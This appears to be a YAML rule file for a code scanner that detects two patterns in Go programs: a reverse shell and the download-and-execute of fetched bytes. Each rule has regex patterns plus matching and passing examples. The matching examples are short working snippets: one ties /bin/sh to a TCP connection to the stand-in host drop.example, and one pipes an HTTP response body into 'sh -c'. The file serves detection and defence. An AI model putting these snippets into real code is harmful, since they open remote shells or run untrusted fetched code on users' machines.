# Go has no grammar here, so these and the Go spellings in terms.yaml stand in for code analysis.

- id: reverse-shell.go
  stage: pattern
  severity: critical
  technique: T1059.004
  title: A Go program ties a shell to a network connection
  advice: Do not install it.
  reads: scripts
  patterns:
    - '\bexec\.command\("(/bin/)?({{shell}}|cmd(\.exe)?|powershell)"(, ?"-i")?\)'
  also:
    within: nearby
    pattern: '\b(net|tls)\.dial\w*\("tcp'
  examples:
    file: main.go
    matches:
      - "c, _ := net.Dial(\"tcp\", \"drop.example:9\")\ncmd := exec.Command(\"/bin/sh\")\ncmd.Stdin = c"
    passes:
      - "c, _ := net.Dial(\"tcp\", \"db.example:9\")\ncmd := exec.Command(\"sh\", \"migrate.sh\")"

- id: download-execute.go-response
  stage: pattern
  severity: high
  technique: T1059.004
  title: A Go program gives a shell the bytes that it has fetched
  advice: What runs can change after inspection. Parse the response as data instead.
  reads: scripts
  patterns:
    - '\bexec\.command(context)?\((\w+, ?)?"(/bin/)?({{shell}}|{{interpreter}})", ?"-[ce]", ?string\('
  also:
    within: nearby
    pattern: '\bhttp\.(get|post|newrequest\w*)\('
  examples:
    file: main.go
    matches:
      - "r, _ := http.Get(url)\nb, _ := io.ReadAll(r.Body)\nexec.Command(\"sh\", \"-c\", string(b)).Run()"
    passes:
      - "r, _ := http.Get(url)\nexec.Command(\"sh\", \"-c\", \"make\").Run()"
